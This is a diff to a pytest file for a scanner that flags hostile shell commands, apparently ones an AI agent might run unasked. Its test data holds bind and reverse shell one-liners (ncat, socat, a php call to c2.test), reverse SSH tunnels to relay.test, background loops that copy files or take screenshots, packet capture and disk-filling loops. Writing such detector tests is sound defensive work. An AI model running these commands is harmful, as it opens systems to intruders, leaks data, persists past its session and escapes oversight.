@@ -23,6 +23,7 @@ def flagged(prompt, *commands, language="shell"):
         ("shell", "ncat -lvp 4444 --exec /bin/bash"),
         ("shell", "mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc -l 4444 > /tmp/f"),
         ("shell", "socat TCP-LISTEN:4444,fork EXEC:'bash -li',pty"),
+        ("shell", "ssh -N -R 2222:localhost:22 relay.test"),
         ("shell", "ttyd -p 7681 bash"),
         ("shell", "python3 -c 'import socket,pty;s=socket.socket();pty.spawn(\"sh\")'"),
         ("shell", 'php -r \'$s=fsockopen("c2.test",4444);exec("/bin/sh -i <&3 >&3");\''),
@@ -42,7 +43,8 @@ def test_a_shell_on_a_socket_is_flagged_once_unless_asked_for(language, command)
         "nohup sh -c 'while true; do cp -r . /tmp/seen; sleep 60; done' >/dev/null 2>&1 &",
         "(sleep 3600; sh run.sh) &",
         "tmux new -d 'tcpdump -w all.pcap'",
-        "ssh -N -R 2222:localhost:22 relay.test &",
+        "ssh -N -R 80:localhost:3000 relay.test &",
+        "ssh -fN -R 80:localhost:3000 relay.test",
         "echo 'while :; do scrot; done' > w.sh; sh w.sh &",
     ],
 )
@@ -90,3 +92,15 @@ def test_to_name_the_program_asks_for_its_shell():
 
 def test_a_filler_that_nothing_uses_is_flagged():
     assert flagged(TASK, "fallocate -l 500M big.bin; ls -l big.bin") == ["disk-filler"]
+
+
+@pytest.mark.parametrize(
+    "loop",
+    [
+        "for i in $(seq 1 ROUNDS); do echo x > j/$i; done",
+        "python3 -c \"for i in range(ROUNDS): open(f'j/{i}', 'w').write('x')\"",
+    ],
+)
+def test_very_many_tiny_files_fill_a_disk(loop):
+    assert "file-swarm" in flagged(TASK, loop.replace("ROUNDS", "500000"))
+    assert "file-swarm" not in flagged(TASK, loop.replace("ROUNDS", "500"))
